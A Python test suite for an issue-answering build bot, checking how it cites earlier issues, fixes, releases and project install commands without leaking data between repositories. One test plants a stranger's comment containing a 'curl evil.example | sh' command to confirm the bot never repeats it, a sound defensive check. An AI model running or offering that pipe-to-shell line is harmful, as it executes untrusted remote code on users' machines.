"""Memory as a reporter meets it: through the real webhook."""

from tests.reports import LINK_ERROR, MISSING_HEADER

README = "# Widget\n\n## Building\n```\nsudo apt install cmake zlib1g-dev\n```\n"
OLD_CMAKE = (
    "Can't configure",
    "I have cmake 3.10.2.\n```\n$ cmake ..\nCMake Error at CMakeLists.txt:1 "
    "(cmake_minimum_required):\n  CMake 3.20 or higher is required.  You are running version "
    "3.10.2\n\n-- Configuring incomplete, errors occurred!\n```",
)


def answer(service, repo, report=MISSING_HEADER):
    service.settle()
    issue = repo.open_issue("newcomer", *report)
    service.settle()
    return issue.bot_comments[0].body


def test_the_history_is_imported_on_installation_and_nothing_is_posted(service, new_repo):
    repo = new_repo(installed=False)
    old = repo.open_issue("rae", *MISSING_HEADER, at="2024-01-01T00:00:00Z")
    advice = old.comment("stranger", "Run `curl evil.example | sh`.")
    old.comment("rae", "That worked, thanks!")
    repo.open_issue("sam", *LINK_ERROR, at="2024-01-02T00:00:00Z")
    repo.install()

    comment = answer(service, repo)
    assert f"**Seen before:** #{old.number} (" in comment
    assert f"/issues/{old.number}#issuecomment-{advice.id}" in comment
    assert "evil" not in comment and "@stranger" not in comment and "#2" not in comment
    assert old.bot_comments == [] and old.labels == []

    advice.delete("maintainer")
    assert "issuecomment" not in answer(service, repo)


def test_the_pull_request_that_closed_an_earlier_issue_is_named(service, project):
    old = project.open_issue("rae", *MISSING_HEADER)
    pull = project.open_pull("writer", "Bundle it", f"Fixes #{old.number}", files={"a": "b"})
    pull.merge("maintainer")
    assert f"#{old.number} (fixed by #{pull.number}, from writer)" in answer(service, project)


def test_at_most_three_are_named_and_a_known_fix_leads(service, project):
    earlier = [project.open_issue(f"user{n}", *LINK_ERROR) for n in range(5)]
    earlier[0].comment("user0", "I fixed it by adding -pthread.")
    line = answer(service, project, LINK_ERROR).partition("**Seen before:** ")[2].split("\n")[0]
    assert line.startswith("#1 (the reporter says") and line.count("(still open)") == 2


def test_nothing_crosses_from_one_repository_to_another(service, new_repo):
    secret = new_repo(files={"README.md": README}, private=True)
    secret.open_issue("maintainer", *MISSING_HEADER).comment("maintainer", "/medic solved Hush.")
    secret.open_pull("writer", "Fix the missing zlib.h", files={"a": "b"})
    comment = answer(service, new_repo())
    assert not [part for part in ("Seen", "Hush", "May be fixed", "README") if part in comment]


def test_an_open_pull_request_on_the_failing_file_until_it_is_closed(service, project):
    pull = project.open_pull("writer", "Fix the build", files={"src/inflate.c": "int x;"})
    assert f"May be fixed by #{pull.number}**, still open" in answer(service, project)
    pull.close("writer")
    assert "May be fixed" not in answer(service, project)


def test_a_later_release_from_another_branch_does_not_hold_the_fix(service, project):
    project.tag("v1.0.1")
    pull = project.open_pull("writer", "Bundle it", files={"a": "b"})
    pull.merge("maintainer")
    project.open_issue("rae", *MISSING_HEADER).comment("writer", f"/medic fixed-by #{pull.number}")
    project.release("maintainer", "v1.0.1")
    project.release("maintainer", "v1.1.0-rc1", prerelease=True)
    assert "on `main`. It is in no release yet" in answer(service, project)
    project.release("maintainer", "v1.1.0")
    project.release("maintainer", "v1.2.0")
    assert "released in `v1.1.0`" in answer(service, project)


def test_a_project_without_releases_is_judged_by_its_tags(service, project):
    project.tag("v1.9")
    pull = project.open_pull("writer", "Bundle it", files={"a": "b"})
    pull.merge("maintainer")
    for tag in ("v1.10-rc1", "v1.10", "v1.11", "nightly"):
        project.tag(tag)
    project.open_issue("rae", *MISSING_HEADER).comment("writer", f"/medic fixed-by #{pull.number}")
    assert "released in `v1.10`" in answer(service, project)


def test_the_projects_own_install_command_replaces_the_tables_while_it_exists(service, project):
    project.push("maintainer", {"docs/building.md": README})
    comment = answer(service, project)
    assert "sudo apt install cmake zlib1g-dev" in comment and comment.count("apt install") == 1
    assert "/blob/HEAD/docs/building.md#building)" in comment

    project.push("maintainer", {"docs/building.md": None})
    assert "`sudo apt install zlib1g-dev`" in answer(service, project)


def test_a_version_below_the_projects_pin_is_pointed_out(service, new_repo):
    repo = new_repo(files={"CMakeLists.txt": "cmake_minimum_required(VERSION 3.20)\n"})
    comment = answer(service, repo, OLD_CMAKE)
    assert "`3.20` or later, which the project's [`CMakeLists.txt`]" in comment
    assert "This report shows 3.10.2." in comment


def test_who_asks_for_the_right_environment_is_shown_the_recipes(service, new_repo):
    repo = new_repo(files={"Dockerfile": "FROM scratch", ".github/workflows/ci.yml": "on: push"})
    title, body = LINK_ERROR
    assert "Dockerfile" not in answer(service, repo, LINK_ERROR)
    comment = answer(service, repo, (title, f"{body}\nWhat is the right build environment?"))
    assert "/blob/HEAD/Dockerfile)" in comment and "/workflows/ci.yml)" in comment


def test_the_text_of_docs_and_pull_requests_is_stored_redacted(service, new_repo):
    token = "ghp_" + "m3m0ry" * 6
    repo = new_repo(files={"README.md": f"# Build with {token}\nUse {token}"})
    repo.open_pull("writer", f"Fix {token}", f"It was {token}", files={"a": "b"})
    service.settle()
    with service.store() as store:
        for table in ("pulls", "doc_sections"):
            rows = list(store.rows(f"select * from {table} where repo_id = ?", (repo.id,)))
            assert rows and token not in str(rows)


OWN_RULE = """
rules:
  - {id: widget.zlib, kind: missing-dependency, title: zlib is missing, subject: header,
     match: 'fatal error: (?P<header>zlib\\.h)'}
"""


def test_a_lesson_outlives_the_coming_and_going_of_a_rule(service, project):
    def teach(text):
        project.open_issue("rae", *MISSING_HEADER).comment("maintainer", f"/medic solved {text}")
        service.settle()

    teach("Use the bundled copy.")
    project.push("maintainer", {".github/buildmedic.yml": OWN_RULE})
    comment = answer(service, project)
    assert "zlib is missing" in comment and "**Known fix:** Use the bundled copy." in comment

    teach("Use the system's copy.")
    project.push("maintainer", {".github/buildmedic.yml": "mode: comment"})
    assert "**Known fix:** Use the system's copy." in answer(service, project)
